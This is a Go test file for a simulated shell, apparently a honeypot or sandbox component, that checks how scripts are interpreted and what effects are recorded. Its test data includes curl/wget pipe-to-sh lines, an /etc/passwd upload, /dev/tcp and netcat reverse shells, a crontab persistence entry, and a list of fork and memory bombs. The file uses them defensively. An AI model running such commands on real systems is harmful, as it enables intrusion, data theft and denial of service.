package shell

import (
	"fmt"
	"os"
	"os/exec"
	"slices"
	"strings"
	"testing"
	"time"

	"pgregory.net/rapid"

	"antlion/internal/sim/budget"
	"antlion/internal/sim/effect"
	"antlion/internal/sim/host"
	"antlion/internal/sim/host/profile"
	"antlion/internal/testkit/slow"
)

// Debian and BusyBox are two personas' containers. An external test file sets them, since personas import this package.
var Debian, BusyBox *profile.Profile

// A transcript is all that a script was seen to do.
type transcript struct {
	printed  string
	effects  []string
	evidence []string
	exceeded budget.Exceeded
}

// transcribe runs a script in /tmp, on a host that has every registered command.
func transcribe(p *profile.Profile, script string) (seen transcript) {
	h := p.Boot(&host.Overlay{}, time.Date(2026, time.March, 1, 0, 0, 0, 0, time.UTC), func(name string) string { return "token-" + name })
	h.User.UID = 0
	for _, name := range strings.Fields("curl wget nc ping nslookup crontab git ssh") {
		_, _ = h.WriteFile("/usr/local/bin/"+name, nil), h.Chmod("/usr/local/bin/"+name, 0o755)
		_, _ = h.WriteFile("/usr/bin/"+name, nil), h.Chmod("/usr/bin/"+name, 0o755)
	}
	_ = h.Chdir("/tmp")
	h.Wrote = func(path string, _ []byte) { seen.evidence = append(seen.evidence, path) }
	defer func() {
		if cause := recover(); cause != nil {
			var ok bool
			if seen.exceeded, ok = cause.(budget.Exceeded); !ok {
				panic(cause)
			}
		}
	}()
	result := Run(Config{
		Host: h, Budget: budget.New(budget.Limits{Steps: 500_000, Bytes: 8 << 20, Depth: 8000}),
		Cause: func(e effect.Effect) { seen.effects = append(seen.effects, fmt.Sprint(e.Kind, " ", e.Subject)) },
		Gap:   func(name string) { seen.effects = append(seen.effects, "gap "+name) },
		Python: func(_ *host.Host, args []string, _ []byte, waited bool) Result {
			return Result{Stdout: fmt.Appendln(nil, args, waited)}
		},
	}, script, nil)
	seen.printed = string(result.Stdout) + string(result.Stderr)
	return seen
}

func inShell(name, script string) string {
	return name + " -c '" + strings.ReplaceAll(script, "'", `'\''`) + "' 2>&1"
}

// scriptCases reads "$ command" lines, each followed by what it prints.
func scriptCases(t testing.TB, name string) map[string]string {
	data, err := os.ReadFile("testdata/scripts/" + name + ".txt")
	if err != nil {
		t.Fatal(err)
	}
	cases := map[string]string{}
	for _, entry := range strings.Split("\n"+strings.TrimSuffix(string(data), "\n"), "\n$ ")[1:] {
		script, want, _ := strings.Cut(entry+"\n", "\n")
		cases[script] = want
	}
	return cases
}

var scriptFiles = map[string][]string{"sh": {"posix", "dash"}, "bash": {"posix", "bash"}}

func TestScriptsPrintWhatIsExpected(t *testing.T) {
	for name, files := range scriptFiles {
		for _, file := range files {
			for script, want := range scriptCases(t, file) {
				if got := transcribe(Debian, inShell(name, script)).printed; got != want {
					t.Errorf("%s: %s\n got %q\nwant %q", name, script, got, want)
				}
			}
		}
	}
}

// The script files hold only harmless commands, so the real shells can vouch for them.
func TestRealShellsAgreeWithTheScripts(t *testing.T) {
	slow.Test(t)
	if target, _ := os.Readlink("/bin/sh"); target != "dash" {
		t.Skip("sh is not dash")
	}
	for name, files := range scriptFiles {
		for _, file := range files {
			for script, want := range scriptCases(t, file) {
				cmd := exec.Command(name, "-c", script)
				cmd.Dir, cmd.Env = t.TempDir(), []string{"PATH=/usr/bin:/bin"}
				if got, _ := cmd.CombinedOutput(); string(got) != want {
					t.Errorf("%s: %s\n got %q\nwant %q", name, script, got, want)
				}
			}
		}
	}
}

func TestScriptsReportTheirEffects(t *testing.T) {
	const url = "http://192.0.2.1/a"
	fetched := "request " + url + ", download " + url
	for _, c := range []struct{ script, printed, effects string }{
		{"curl -fsSL " + url + " | sh; echo $?", "0\n", fetched},
		{`sh -c "$(wget -qO- ` + url + `)"; echo $?`, "0\n", fetched},
		{"wget -q " + url + " && sh a && echo ok", "ok\n", fetched + ", write-file /tmp/a, read-file /tmp/a"},
		{"curl -s -o /dev/null -w '%{http_code}' -d @/etc/passwd " + url, "200", "read-file /etc/passwd, request " + url},
		{"bash -c 'bash -i >& /dev/tcp/192.0.2.1/9 0>&1'", "", "connect 192.0.2.1:9, attach-socket 192.0.2.1:9"},
		{"nc 192.0.2.1 9 -e /bin/sh", "", "connect 192.0.2.1:9, attach-socket 192.0.2.1:9"},
		{"nslookup a.example >/dev/null; ssh -p 2 u@b.example", "", "resolve a.example, connect b.example:2"},
		{"sleep 9 & sleep 1.5; timeout 2 sleep 1m; echo $?", "124\n", "sleep 1.5, sleep 2"},
		{"while :; do sleep 5; done & while :; do :; done & echo on", "on\n", ""},
		{"python3 -c 1 & python3 -V", "[-c 1] false\n[-V] true\n", ""},
		{"x=1; : $x $HOME $HOME", "", "read-environment HOME"},
		{"echo '@reboot id' | crontab -; crontab -l", "@reboot id\n", "write-file " + crontabFolder + "/USER, read-file " + crontabFolder + "/USER"},
		{"pkill -9 -f a; kill -9 7; nosuch 2>&-", "", "kill a, kill 7, gap nosuch"},
	} {
		user := strings.TrimSpace(transcribe(Debian, "whoami").printed)
		seen := transcribe(Debian, c.script)
		if effects := strings.Join(seen.effects, ", "); seen.printed != c.printed || effects != strings.ReplaceAll(c.effects, "USER", user) {
			t.Errorf("%s\nprinted %q\neffects %s", c.script, seen.printed, effects)
		}
	}
}

func TestDownloadsRunSilentlyAndAreNotEvidence(t *testing.T) {
	seen := transcribe(BusyBox, "wget -qO a 192.0.2.1/x86; curl -s 192.0.2.1 > b; chmod +x a b; ./a && ./b && echo ok; echo 1 > c; nosuch")
	if seen.printed != "ok\n/bin/sh: nosuch: not found\n" || !slices.Equal(seen.evidence, []string{"/tmp/c"}) {
		t.Errorf("printed %q, evidence %q", seen.printed, seen.evidence)
	}
}

var shellBombs = []string{
	"f() { f | f; }; f",
	"while :; do :; done",
	"a=x; while :; do a=$a$a; done",
	"a=xx; while :; do a=${a//x/$a}; done",
	"set -- a; while :; do set -- $@ $@; done",
	`x='eval "$x"'; eval "$x"`,
	"echo 'sh s' > s; sh s",
	"a='(('; while :; do a=$a$a; (: $((a))); done",
	"a=1; for i in {1..200}; do declare v$i=v$((i-1))+v$((i-1)); done; echo $((v200))",
	"echo /*/../*/../*/../*/../*/../*/../*",
	"printf %999999s {1..200}",
	"a[99999999999]=1",
	"f(){ echo $(f); }; while :; do f & done",
}

func TestBombsRunOutOfBudget(t *testing.T) {
	for _, bomb := range shellBombs {
		if seen := transcribe(Debian, inShell("bash", bomb)); seen.exceeded == "" {
			t.Errorf("%s printed %.80q", bomb, seen.printed)
		}
	}
	if seen := transcribe(Debian, inShell("bash", ":(){ :|:& };:; echo alive")); seen.printed != "alive\n" {
		t.Errorf("after a fork bomb: %.80q, %s", seen.printed, seen.exceeded)
	}
}

func BenchmarkShellBombs(b *testing.B) {
	for i, bomb := range shellBombs {
		b.Run(fmt.Sprint(i), func(b *testing.B) {
			b.ReportAllocs()
			for b.Loop() {
				transcribe(Debian, inShell("bash", bomb))
			}
		})
	}
}

func TestRandomScriptsNeverPanic(t *testing.T) {
	words := strings.Fields(`; ; | && & > < >&2 <<< '' - -- -c -n -1 0 9 a a=1 a[1]=2 $a $@ ${a:1} ${a@Z} $((a++)) $(a) * ~a {a,b} ! %s ] -o
		curl wget nc ping dig ssh git pip xargs timeout sleep sh crontab export declare let time`)
	for name := range builtins {
		words = append(words, name)
	}
	slices.Sort(words)
	rapid.Check(t, func(t *rapid.T) {
		for _, line := range rapid.SliceOfN(rapid.SliceOfN(rapid.SampledFrom(words), 1, 6), 10, 10).Draw(t, "lines") {
			transcribe(Debian, inShell("bash", strings.Join(line, " ")))
		}
	})
}

func FuzzRun(f *testing.F) {
	for _, file := range []string{"posix", "dash", "bash"} {
		for script := range scriptCases(f, file) {
			f.Add(script)
		}
	}
	f.Fuzz(func(_ *testing.T, script string) {
		transcribe(BusyBox, script)
		transcribe(Debian, inShell("bash", script))
	})
}
